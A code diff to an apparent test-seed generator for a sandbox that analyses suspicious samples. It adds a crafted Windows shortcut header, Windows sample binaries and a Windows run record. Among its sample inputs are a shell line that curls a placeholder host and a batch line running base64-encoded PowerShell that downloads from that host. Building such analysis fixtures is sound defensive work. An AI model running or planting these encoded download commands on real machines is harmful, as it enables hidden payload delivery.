@@ -26,7 +26,7 @@ TLS_LINE = json.dumps({"event": "tls", "address": "192.0.2.1", "port": 443, "sou
 def agent():
     place = struct.pack("<BBHHH4s12x", 2, 1, 6, 80, 1, traffic.SERVER)
     yield wire.hello() + wire.start() + wire.event(3, wire.CONNECT, place) + wire.status(3000, last=True)
-    for kind in range(wire.FORK, wire.MEMORY + 1):
+    for kind in range(wire.FORK, wire.MEMORY + 12):
         yield wire.hello() + wire.frame(wire.CONTENT, b"bytes") + wire.event(1, kind, b"/tmp/\xff/0123456789")
 
 
@@ -59,6 +59,11 @@ def intake():
             yield b"\0" + Path(stripped.name).read_bytes()
     for text in b"\xef\xbb\xbf#!/usr/bin/env -S sh\r\ncurl http://a.test/b\r\n", b"import os\n", b"use strict;\n":
         yield b"\3" + text
+    for name in "library-32.dll", "idle-64.exe":
+        yield b"\0" + (ROOT / "build/samples" / name).read_bytes()
+    header = bytes.fromhex("4c0000000114020000000000c0000000000000462b").ljust(0x4c, b"\0")
+    yield b"\0" + header + b"\7\0\7\0/C:\\\0" + struct.pack("<7I", 28, 28, 1, 0, 0, 0, 0) + b"\1\0a\2\0/c" + bytes(8)
+    yield b"\3@echo off\r\npowershell -e aQB3AHIAIABoAHQAdABwADoALwAvAGEALgB0AGUAcwB0AC8AYgA=\r\n"
     yield b"\0!<arch>\ndebian-binary   0           0     0     100644  4         `\n2.0\n"
     with zipfile.ZipFile(packed := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
         archive.writestr("a/./b.sh", "id\n")
@@ -76,8 +81,9 @@ def packets():
     yield traffic.oddities()
 
 
-def run_record(outcome):
-    return json.dumps({"format": 1, "outcome": outcome, "guest_started": 1000, "guest_ended": 9000, "date": 1,
+def run_record(outcome, platform="linux"):
+    return json.dumps({"format": 1, "platform": platform,
+                       "outcome": outcome, "guest_started": 1000, "guest_ended": 9000, "date": 1,
                        "wait_status": 0, "start_error": 2 * (outcome == "not_executed"), "snapshot": "s",
                        "sample": {"name": "a.sh", "sha256": hashlib.sha256(b"x").hexdigest(),
                                   "members": [{"path": "b", "sha256": "a" * 64, "runnable": True}]},
@@ -92,6 +98,7 @@ def stories():
         yield run_record(outcome), b"%s\n%s\n" % (start, part.strip()), traffic.capture([])
     for capture in captures[0], captures[2]:
         yield run_record("completed"), b"%s\n%s\n" % (start, parts[3]), capture
+    yield run_record("completed", "windows"), (HERE / "seeds/windows-events.jsonl").read_bytes(), traffic.capture([])
 
 
 def run_folder():
